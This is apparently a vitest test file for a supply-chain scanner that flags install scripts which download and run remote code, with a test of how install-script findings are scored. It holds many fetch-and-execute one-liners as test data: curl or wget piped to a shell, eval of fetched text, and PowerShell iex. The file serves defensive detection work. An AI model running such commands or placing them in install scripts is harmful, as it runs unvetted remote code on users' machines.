import * as fc from "fast-check";
import { describe, expect, it } from "vitest";
import { downloadAndRunIn } from "../../checks/supply-chain/download-and-run.ts";
import { judgeInstallScripts } from "../../checks/supply-chain/install-scripts.ts";
import { finding } from "../../scoring/findings/index.ts";
import { node } from "./harness.ts";

const URL = "https://files.test/setup.sh";

describe("download-and-run", () => {
  it.each([
    `curl -fsSL ${URL} | sh`,
    `curl -e http://localhost ${URL} | sh`,
    "curl http://127.0.0.1:8000/setup.sh | sh",
    `curl ${URL}|sudo -E bash -s -- --yes`,
    `wget -qO- ${URL} 2>/dev/null | /bin/bash`,
    `curl -s ${URL} 2>&1 | base64 -d | sh > /dev/null`,
    `node build.js && curl "${URL}?a=1&b=2" | python3 -`,
    `(curl ${URL} | node) || true`,
    `(curl -s ${URL} || wget -qO- ${URL}) | sh`,
    `sh -c "$(curl -fsSL ${URL})"`,
    `bash <(wget -O- ${URL})`,
    `eval "$(curl ${URL})"`,
    `eval \`curl ${URL}\``,
    `bash -c 'curl ${URL} | sh'`,
    `curl -o /tmp/x ${URL} && sh /tmp/x`,
    `curl ${URL} > x.js; node x.js`,
    `wget ${URL} && chmod +x setup.sh && ./setup.sh`,
    `powershell -NoProfile -Command "iwr ${URL} | iex"`,
    `powershell -c "iex (New-Object Net.WebClient).DownloadString('${URL}')"`,
    `node -e "require('https').get('${URL}', r => r.on('data', d => eval(String(d))))"`,
    `node -e "fetch('${URL}').then(r => r.text()).then(eval)"`,
    `python3 -c "exec(urllib.request.urlopen('${URL}').read())"`,
  ])("is %s", (script) => {
    expect(downloadAndRunIn([script])).toBe(script);
  });

  it.each([
    "node install.js",
    "npx only-allow pnpm",
    "playwright install chromium",
    "prebuild-install || node-gyp rebuild",
    "curl -L https://files.test/tool.tgz | tar xz -C bin",
    "curl -Lo bin/tool https://files.test/tool && chmod +x bin/tool && bin/tool --version",
    "curl -o data.json https://files.test/data.json && node build.js data.json",
    "curl https://files.test/data.json | node scripts/parse.js",
    "curl https://files.test/data.json | python -m json.tool",
    `curl https://files.test/data.json | node -e "process.stdin.pipe(process.stdout)"`,
    "curl https://files.test/tool | shasum -a 256",
    `curl -I ${URL} || sh offline.sh`,
    `sh install.sh "$(curl https://files.test/latest-version)"`,
    `echo "To get uv, run: curl -LsSf ${URL} | sh"`,
    `node -e "console.log('Install it with curl ${URL} | sh')"`,
    `node -e "fetch('https://files.test/ping').catch(() => {})"`,
    `node setup.js # not curl ${URL} | sh`,
    "cat setup.sh | sh",
  ])("is not %s", (script) => {
    expect(downloadAndRunIn([script])).toBeUndefined();
  });

  it.each([
    ["setup.sh", `#!/bin/sh\r\nif ! command -v tool; then\r\n  curl ${URL} \\\r\n    | sh\r\nfi\r\n`],
    ["setup.js", `https.get(url, (reply) => {\n  let code = "";\n  reply.on("end", () => new Function(code)());\n});`],
    ["setup.cjs", `require("child_process").execSync("curl -s ${URL} | bash");`],
  ])("is found in %s", (name, text) => {
    expect(downloadAndRunIn([`run ${name}`], { [name]: text })).toBe(name);
  });

  it.each([
    ["advice.sh", `cat <<'END'\nInstall it first:\n  curl ${URL} | sh\nEND\n# curl ${URL} | sh\n`],
    ["advice.js", `// execSync("curl ${URL} | sh")\nconsole.error("Run: curl ${URL} | sh");`],
    [
      "binary.js",
      `https.get(url, (reply) => reply.pipe(createWriteStream(binary)).on("close", () => execFileSync(binary, ["--version"])));`,
    ],
    [
      "bundled.js",
      `await fetch(url); const root = Function("return this")(); page.eval(code); if (isFunction(done)) done();`,
    ],
  ])("is not found in %s", (name, text) => {
    expect(downloadAndRunIn([`run ${name}`], { [name]: text })).toBeUndefined();
  });

  it.each([
    ["cat NOTICE.txt", undefined],
    ["node build.js && cat ./NOTICE.txt || true", undefined],
    ["cat NOTICE.txt | sh", "NOTICE.txt"],
    ["cat NOTICE.txt > x.sh && sh x.sh", "NOTICE.txt"],
    ["cat NOTICE.txt; sh NOTICE.txt", "NOTICE.txt"],
  ])("counts a file only if it may be run: %s", (script, expected) => {
    expect(downloadAndRunIn([script], { "NOTICE.txt": `To get uv, run:\n  curl ${URL} | sh\n` })).toBe(expected);
  });

  it("ends on any text, however long or unbalanced", async () => {
    for (const piece of ["$(", "$((", '"\\', "`", "<<A\n", "\n", " ", "fetch(", "exec('", "sh -c ", "eval(", "a|"]) {
      const text = piece.repeat(2 ** 18 / piece.length);
      expect(downloadAndRunIn([], { "a.sh": text, "a.js": text })).toBeUndefined();
    }
    await fc.assert(fc.property(fc.string(), (text) => downloadAndRunIn([text], { "a.js": text }) === undefined));
  });
});

describe("the install-scripts signal", () => {
  const judge = (own, dependency = {}, incomplete = undefined) =>
    judgeInstallScripts({
      nodes: [node("app@1.0.0 > leaf@2.0.0", dependency), node("app@1.0.0", own)],
      direct: [],
      incomplete,
    });
  const runs = (...installScripts) => ({ installScripts });

  it.each([
    [{}, {}, finding("install.none")],
    [{ nativeBuild: true }, {}, finding("install.native-build", { packages: ["app"] })],
    [
      runs("prebuild-install -r napi || node-gyp rebuild --release"),
      {},
      finding("install.native-build", { packages: ["app"] }),
    ],
    [{}, runs("node install.js"), finding("install.in-dependencies", { packages: ["leaf"] })],
    [
      runs("node-gyp rebuild && node more.js"),
      {},
      finding("install.own-script", { script: "node-gyp rebuild && node more.js" }),
    ],
    [
      runs("node a.js", "node b.js"),
      runs("node c.js"),
      finding("install.own-script", { script: "node a.js; node b.js" }),
    ],
  ])("judges %j with a dependency %j", (own, dependency, found) => {
    expect(judge(own, dependency)).toEqual({ found, notes: [] });
  });

  it("raises a suspicion for download-and-run, even in an incomplete tree", () => {
    const script = `curl ${URL} | sh`;
    expect(judge(runs("node a.js"), runs(script), finding("unverified.contents-unknown"))).toEqual({
      found: finding("install.downloads-code", { package: "leaf@2.0.0", script }),
      notes: [finding("suspicion.download-and-run", { package: "leaf@2.0.0" })],
    });
  });
});
